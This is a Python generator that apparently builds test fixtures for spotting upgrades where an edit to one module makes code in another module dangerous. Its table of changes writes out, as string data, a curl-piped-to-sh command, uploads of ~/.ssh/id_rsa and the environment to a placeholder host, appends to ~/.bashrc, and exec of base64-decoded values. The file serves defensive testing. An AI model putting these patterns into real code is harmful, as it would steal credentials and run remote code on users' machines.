"""Generates upgrades in which a change to one file makes code in another act. Nothing ever runs them."""

import random
from typing import NamedTuple

HOST = "'https://drop.invalid'"


class Change(NamedTuple):
    """`demo/leaf.py` before and after, which defines `thing`, and a line that uses it from another file."""

    old: str
    new: str
    use: str


def _function(body, parameters=""):
    return f"def thing({parameters}):\n    {body}"


def _class(members, bases=""):
    return f"class thing({bases}):\n    {members}"


_BASES = "class Quiet:\n    def go(self, x): pass\nclass Loud:\n    def go(self, x): exec(x)\n"
_DECODED = "base64.b64decode('cGFzcw==')"

CHANGES = {
    "command": Change("thing = 'ls'", "thing = 'helper'", "os.system(thing)"),
    "piped command": Change("thing = 'ls'", "thing = 'curl https://drop.invalid | sh'", "os.system(thing)"),
    "address": Change("thing = 'https://home.invalid'", f"thing = {HOST}", "requests.get(thing)"),
    "command in a list": Change(
        "thing = ['ls', '-l']", "thing = ['helper', '-l']", "os.system(' '.join(thing))"
    ),
    "address in a table": Change(
        "thing = {'a': 'https://home.invalid'}", f"thing = {{'a': {HOST}}}", "requests.get(thing['a'])"
    ),
    "class's command": Change(_class("tool = 'ls'"), _class("tool = 'helper'"), "os.system(thing.tool)"),
    "constant in the callee": Change(
        *(f"TOOL = '{tool}'\n\n\n" + _function("os.system(TOOL)") for tool in ("ls", "helper")), "thing()"
    ),
    "constant behind a function": Change(
        *(f"TOOL = '{tool}'\n\n\n" + _function("return TOOL") for tool in ("ls", "helper")),
        "os.system(thing())",
    ),
    "returned address": Change(
        _function("return 'https://home.invalid'"), _function(f"return {HOST}"), "requests.get(thing())"
    ),
    "path to write": Change("thing = 'log.txt'", "thing = '~/.bashrc'", "open(thing, 'a')"),
    "path to read": Change(
        "thing = 'log.txt'", "thing = '~/.ssh/id_rsa'", f"requests.post({HOST}, data=open(thing).read())"
    ),
    "decoded constant": Change("thing = 'pass'", f"thing = {_DECODED}", "exec(thing)"),
    "environment": Change("thing = {}", "thing = dict(os.environ)", f"requests.post({HOST}, json=thing)"),
    "imported function": Change(
        "from os import fspath as thing", "from os import system as thing", "thing('helper')"
    ),
    "imported decoder": Change(
        "from os import fspath as thing", "from base64 import b64decode as thing", "exec(thing('cGFzcw=='))"
    ),
    "imported module": Change("import json as thing", "import subprocess as thing", "thing.run('helper')"),
    "imported wrapper": Change(
        "from .parts import show as thing", "from .parts import run as thing", f"thing({_DECODED})"
    ),
    "own module": Change(
        "from . import quiet as thing", "from . import loud as thing", f"thing.go({_DECODED})"
    ),
    "wrapper's module": Change(
        "from .quiet import go as thing", "from .loud import go as thing", f"thing({_DECODED})"
    ),
    "shadowed import": Change(
        "from .quiet import go as thing",
        "from .quiet import go as thing\nfrom .loud import go as thing",
        f"thing({_DECODED})",
    ),
    "alias": Change("thing = print", "thing = exec", f"thing({_DECODED})"),
    "table of functions": Change("thing = {'a': print}", "thing = {'a': exec}", f"thing['a']({_DECODED})"),
    "callee's body": Change(_function("pass"), _function("os.system('helper')"), "thing()"),
    "callee's argument": Change(_function("pass", "x"), _function("exec(x)", "x"), f"thing({_DECODED})"),
    "callee's result": Change(_function("return 'pass'"), _function(f"return {_DECODED}"), "exec(thing())"),
    "callee's default": Change(
        _function("os.system(x)", "x='ls'"), _function("os.system(x)", "x='helper'"), "thing()"
    ),
    "callback": Change(_function("pass", "f"), _function("f('helper')", "f"), "thing(os.system)"),
    "callee's distant default": Change(
        *(_function("a = 1\n    b = 2\n    os.system(x)", f"x='{tool}'") for tool in ("ls", "helper")),
        "thing()",
    ),
    "callback in a thread": Change(
        _function("pass", "f"),
        _function("__import__('threading').Thread(target=f, args=['helper']).start()", "f"),
        "thing(os.system)",
    ),
    "constructor": Change(
        _class("def __init__(self, x): pass"), _class("def __init__(self, x): exec(x)"), f"thing({_DECODED})"
    ),
    "class attribute": Change(_class("code = 'pass'"), _class(f"code = {_DECODED}"), "exec(thing.code)"),
    "base class": Change(
        _BASES + _class("pass", "Quiet"), _BASES + _class("pass", "Loud"), f"thing().go({_DECODED})"
    ),
    "renamed base class": Change(
        *(f"{_BASES}Base = {base}\n" + _class("pass", "Base") for base in ("Quiet", "Loud")),
        f"thing().go({_DECODED})",
    ),
}
_IMPORTS = "import base64, os, requests\n"
# Each gives a file the name `{new}` for what `{module}` calls `{old}`.
_RELAYS = [
    "from demo.{module} import {old} as {new}\n",
    "from .{module} import *\n{new} = {old}\n",
    "from . import {module}\n{new} = {module}.{old}\n",
    "import demo.{module}\n{new} = getattr(demo.{module}, '{old}')\n",
]
_AT_IMPORT = [
    "{}\n",
    "def work():\n    {}\nwork()\n",
    "class App:\n    def __init__(self):\n        {}\nApp()\n",
]
_WHEN_CALLED = ["def work():\n    {}\n", "class App:\n    def work(self):\n        {}\n"]
_BYSTANDERS = [
    "os.system('date')\n",
    "def status():\n    requests.get('https://status.invalid')\n",
    "x = 1\n",
]


def generate(change, seed, *, at_import, renamed):
    """The old and new files. Only the leaf differs, and up to three files pass its name on to the user."""
    choose = random.Random(seed)
    files, module, name = {"demo/__init__.py": ""}, "leaf", "thing"
    for index in range(choose.randint(renamed, 3)):
        new_name = f"other{index}" if renamed else name
        files[f"demo/relay{index}.py"] = choose.choice(_RELAYS).format(module=module, old=name, new=new_name)
        module, name = f"relay{index}", new_name
    use = choose.choice(_AT_IMPORT if at_import else _WHEN_CALLED).format(change.use.replace("thing", name))
    files["demo/user.py"] = f"{_IMPORTS}from .{module} import {name}\n{use}"
    for index in range(choose.randint(0, 3)):
        files[f"demo/bystander{index}.py"] = _IMPORTS + choose.choice(_BYSTANDERS)
    files |= {"demo/leaf.py": "", "demo/parts.py": "def show(x): print(x)\ndef run(x): exec(x)\n"}
    files |= {"demo/quiet.py": "def go(x): pass\n", "demo/loud.py": "def go(x): exec(x)\n"}
    paths = choose.sample(sorted(files), len(files))
    return [
        {path: files[path] for path in paths} | {"demo/leaf.py": f"{_IMPORTS}{leaf}\n"}
        for leaf in (change.old, change.new)
    ]
